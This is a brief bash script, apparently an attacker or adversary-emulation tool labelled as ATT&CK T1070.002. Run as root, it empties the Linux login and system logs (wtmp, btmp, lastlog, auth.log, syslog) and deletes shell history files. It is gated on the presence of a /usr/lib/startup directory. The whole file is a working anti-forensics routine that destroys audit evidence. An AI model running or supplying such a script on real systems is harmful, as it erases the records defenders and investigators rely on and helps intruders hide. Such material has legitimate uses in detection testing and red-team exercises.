#!/bin/bash
# T1070.002: empties the login records and the shell history. Runs as root.
[ -d /usr/lib/startup ] || exit 2
for f in wtmp btmp lastlog auth.log syslog; do
  : >"/var/log/$f"
done
rm -f /root/.bash_history /home/user/.bash_history
